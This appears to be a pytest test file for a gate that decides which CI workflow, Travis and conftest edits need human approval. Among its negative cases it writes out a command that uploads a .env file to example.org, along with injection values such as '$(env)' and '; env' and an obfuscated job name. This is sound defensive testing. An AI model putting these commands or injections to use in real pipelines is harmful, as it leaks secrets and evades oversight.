"""Changes that look as if they needed a person, each beside one that does."""

import pytest
from project import FILES, Project

from telos.cli.output import finding_lines
from telos.gate.edits import Edit
from telos.gate.verdict import Finding
from telos.languages import travis
from telos.languages.python.fixtures import only_gains_fixtures
from telos.languages.sources import Sources
from telos.languages.workflows import is_harmless
from telos.verifier.testing.moves import moved_tests
from telos.verifier.testing.uses import Uses
from telos.workspace.git.objects import Objects
from telos.workspace.git.repository import Git

WORKFLOW = """\
on: [push, pull_request]
jobs:
  test:
    runs-on: ubuntu-24.04
    steps:
      - uses: actions/checkout@v4
      - run: pytest
  build:
    steps:
      - uses: some/builder@v1
  publish:
    needs: build
    steps:
      - uses: some/publisher@v1
        with: {token: '${{ secrets.TOKEN }}'}
"""


@pytest.fixture
def tree(tmp_path):
    objects = Objects(Git.create(tmp_path))
    return lambda texts: objects.files(
        objects.edited(None, {path: objects.write(text.encode()) for path, text in texts.items()})
    )


@pytest.mark.parametrize(
    ("old", "new", "harmless"),
    [
        ("checkout@v4", "checkout@v5", True),
        ("ubuntu-24.04", "ubuntu-26.04 # Newer", True),
        ("  build:", "  docs:\n    steps: [{run: make html}]\n  build:", True),
        ("publisher@v1", "publisher@v2", False),
        ("builder@v1", "builder@v2", False),
        ("run: pytest", "run: pytest || true", False),
        ("    runs-on", "    continue-on-error: true\n    runs-on", False),
        ("[push, pull_request]", "[push]", False),
        ("    runs-on", "    permissions: {statuses: write}\n    runs-on", False),
        ("    runs-on", '    name: "\\x74elos"\n    runs-on', False),
        ("    runs-on", "    name: te${{ matrix.rest }}\n    runs-on", False),
        ("jobs:", "jobs: [", False),
        ("ubuntu-24.04", "our-gpu-box", False),
    ],
)
def test_a_workflow_needs_an_owner_where_it_judges_or_holds_a_secret(tree, old, new, harmless):
    assert (
        is_harmless(".github/workflows/ci.yml", Edit(WORKFLOW, WORKFLOW.replace(old, new)), tree({"a": ""})) == harmless
    )


UPLOADING = """on: push
jobs:
  test:
    strategy: {matrix: {python: ["3.11"]}}
    steps:
      - uses: actions/checkout@v4
      - uses: other/setup@v1
      - run: pytest
      - {uses: some/upload@v1, with: {token: '${{ secrets.TOKEN }}'}}
"""


@pytest.mark.parametrize(
    ("workflow", "old", "new", "harmless"),
    [
        (UPLOADING, "checkout@v4", "checkout@v5", True),
        (UPLOADING, '"3.11"', '"3.12", "pypy3.11"', True),
        (UPLOADING, '"3.11"', '"3.12; env"', False),
        (UPLOADING, "actions/checkout@v4", "mine/checkout@v4", False),
        (UPLOADING.replace("pytest", "python -m pytest"), "python -m ", "", True),
        (UPLOADING, "pytest", "python -m pytest", False),
        (UPLOADING, "setup@v1", "setup@v2", False),
        (UPLOADING, "upload@v1", "upload@v2", False),
        (UPLOADING.replace("pytest", "make"), "checkout@v4", "checkout@v5", False),
        (UPLOADING + "    permissions: {contents: write}\n", "checkout@v4", "checkout@v5", False),
        (UPLOADING, "    steps:", "    runs-on: ubuntu-latest\n    steps:", True),
        (UPLOADING, "    steps:", "    runs-on: our-box\n    steps:", False),
    ],
    ids=range(12),
)
def test_upkeep_is_free_in_a_job_whose_secret_comes_after_its_tests(tree, workflow, old, new, harmless):
    edit = Edit(workflow, workflow.replace(old, new))
    assert is_harmless(".github/workflows/ci.yml", edit, tree({"a": ""})) == harmless


TRAVIS = "language: go\ngo: [1.4, tip]\nscript: go test ./...\n"


@pytest.mark.parametrize(
    ("old", "new", "harmless"),
    [
        (TRAVIS, TRAVIS.replace("1.4", "1.5"), True),
        (None, TRAVIS, True),
        (TRAVIS, None, False),
        (TRAVIS, TRAVIS.replace("1.4", "'$(env)'"), False),
        (TRAVIS, TRAVIS.replace("./...", "./few"), False),
        (None, TRAVIS.replace("./...", "./... $TOKEN"), False),
        (None, TRAVIS + "deploy: {provider: pages}\n", False),
        (None, TRAVIS.replace("go test ./...", "curl -T .env example.org/test"), False),
        (None, TRAVIS.replace("go test ./...", "[go test, {env: all}]"), False),
    ],
    ids=range(9),
)
def test_travis_needs_an_owner_for_more_than_versions_and_first_tests(old, new, harmless):
    assert travis.is_harmless(Edit(old, new)) == harmless


JOB = "on: push\njobs:\n  one:\n"


@pytest.mark.parametrize(
    ("path", "text", "cut", "harmless"),
    [
        ("workflows/a.yml", f"permissions: {{}}\n{JOB}    steps: []", "permissions: {}", False),
        ("workflows/a.yml", f"permissions: {{}}\n{JOB}    permissions: {{ }}", "permissions: {}", True),
        ("workflows/a.yml", f"{JOB}    steps: [{{run: pytest, if: a}}, {{run: pytest}}]", "{run: pytest, if: a},", False),
        ("workflows/a.yml", f"{JOB}    steps: [{{uses: ./.github/actions/a}}]", "{uses: ./.github/actions/a}", False),
        ("workflows/a.yml", f"{JOB}    uses: ./.github/workflows/b.yml", "uses: ./.github/workflows/b.yml", False),
        ("workflows/a.yml", "on: {push: {branches: [a]}}\njobs: {a: {steps: [{run: pytest}]}}", "branches: [a]", True),
        ("workflows/a.yml", "on: {push: {branches: [a, b]}}\njobs: {a: {steps: [{run: pytest}]}}", ", b", False),
        ("workflows/a.yml", "on: {push: {}, fork: {}}\njobs: {a: {steps: [{run: pytest}]}}", "push: {}, ", False),
        ("actions/a/action.yml", "runs: {steps: [{run: telos verify}]}", "telos verify", False),
        ("actions/a/action.yml", "runs: {steps: [{run: make html}]}", "html", True),
    ],
)  # fmt: skip
def test_ci_needs_an_owner_to_lose_a_check_or_a_limit(tree, path, text, cut, harmless):
    assert is_harmless(f".github/{path}", Edit(text, text.replace(cut, "")), tree({"a": ""})) == harmless


CONFTEST = "import pytest\n\n\n@pytest.fixture\ndef old():\n    return 1\n"


@pytest.mark.parametrize(
    ("added", "harmless"),
    [
        (
            "import json\nfrom calc import add\nN = 3\n@pytest.fixture(scope='session')\ndef fresh(tmp_path):\n    return add(N, 1)",
            True,
        ),
        ("@pytest.fixture(autouse=True)\ndef fresh(): 0", False),
        ("@pytest.fixture\ndef old(): 0", False),
        ("@pytest.fixture(name='add')\ndef fresh(): 0", False),
        ("@pytest.fixture\ndef tmp_path_factory(): 0", False),
        ("@pytest.fixture\ndef fresh(a=print()): 0", False),
        ("def pytest_runtest_call(item): 0", False),
        ("collect_ignore = ['test_calc.py']", False),
        ("import os\nos.environ['A'] = '1'", False),
        ("from plugged import thing", False),
        ("import requests", False),
        ("@pytest.fixture(name='a' + 'dd')\ndef fresh(): 0", False),
        ("@pytest.fixture\ndef guard(): 0", False),
        ("import tests.patching", False),
    ],
)
def test_a_conftest_needs_nobody_for_fixtures_that_no_old_test_uses(tree, added, harmless):
    plugin = "import pytest\n@pytest.fixture(autouse=True)\ndef guard(): 0"
    files = FILES | {"plugged.py": plugin, "tests/test_b.py": "import plugged, tests"}
    before, after = Sources(tree(files)), Sources(tree(files | {"tests/patching.py": "print()"}))
    assert only_gains_fixtures(Edit(CONFTEST, CONFTEST + added), before, after) == harmless


def package(name, expected=5):
    module = name.replace("/", ".")
    return {
        f"{name}/__init__.py": "",
        f"{name}/calc.py": FILES["calc.py"],
        f"{name}/tests/conftest.py": CONFTEST,
        f"{name}/tests/test_calc.py": f"from {module}.calc import add\n\n\ndef test_add(old):\n    assert add(2, 3) >= {expected}\n",
    }


def test_a_package_moves_with_its_tests_beside_a_new_version_of_an_action_and_nobody_is_asked(tmp_path):
    project = Project.create(tmp_path, package("shop") | {".github/workflows/ci.yml": WORKFLOW})
    bump = {".github/workflows/ci.yml": WORKFLOW.replace("checkout@v4", "checkout@v5")}
    project.branch(dict.fromkeys(package("shop")) | package("lib/store") | bump)
    project.telos("check").ready()
    project.commit(package("lib/store", expected=4))
    project.telos("check").blocked("APPROVAL_REQUIRED")


@pytest.mark.parametrize(
    ("old", "new", "only_follows"),
    [
        ("equal(up(), '../a')", "equal(up(), '../a')", True),
        ("equal(up(), '../a')", "equal(up(), '../b')", False),
        ("user.is('shop')", "user.is('store')", False),
    ],
)
def test_an_expected_value_does_not_move_with_a_package(tree, old, new, only_follows):
    before, after = (
        tree({f"{name}/up.js": "", "test/up.test.js": f"import {{ up }} from '../{name}/up.js'\n{line}\n"})
        for name, line in (("shop", old), ("store", new))
    )
    uses = Uses(before.objects, before.tree, after.tree, before.objects.changes(before.tree, after.tree), [])
    assert bool(moved_tests(uses)) == only_follows


def test_a_remedy_is_shown_once_with_all_its_requests():
    findings = [
        Finding("APPROVAL_REQUIRED", "why", f"run `approve {digit * 12}`", request=f"blake3:{digit * 64}")
        for digit in "12"
    ]
    assert list(finding_lines(findings))[2:] == [f"    remedy for 2 of these: run `approve {'1' * 12} {'2' * 12}`"]
